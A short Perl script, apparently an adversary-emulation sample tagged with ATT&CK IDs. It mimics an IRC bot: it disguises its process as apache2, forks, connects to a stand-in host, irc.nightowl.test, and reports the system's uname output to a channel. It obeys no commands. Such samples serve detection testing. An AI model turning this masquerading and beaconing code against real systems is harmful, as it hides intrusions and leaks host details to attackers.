#!/usr/bin/perl
# Imitates an IRC bot: poses as a web server, forks, joins a channel and reports. It obeys nothing.
# T1059 T1036.005 T1071 T1082
use IO::Socket::INET;
$0 = '/usr/sbin/apache2 -k start';
exit if fork;
alarm 4;
my $irc = IO::Socket::INET->new(PeerAddr => 'irc.nightowl.test:6667', Timeout => 2) or exit;
print $irc "NICK lnx$$\r\nUSER lnx 0 * :lnx\r\n";
my $welcome = <$irc>;
my $system = `uname -sr`;
chomp $system;
print $irc "JOIN #herd\r\nPRIVMSG #herd :up $system\r\nQUIT\r\n";
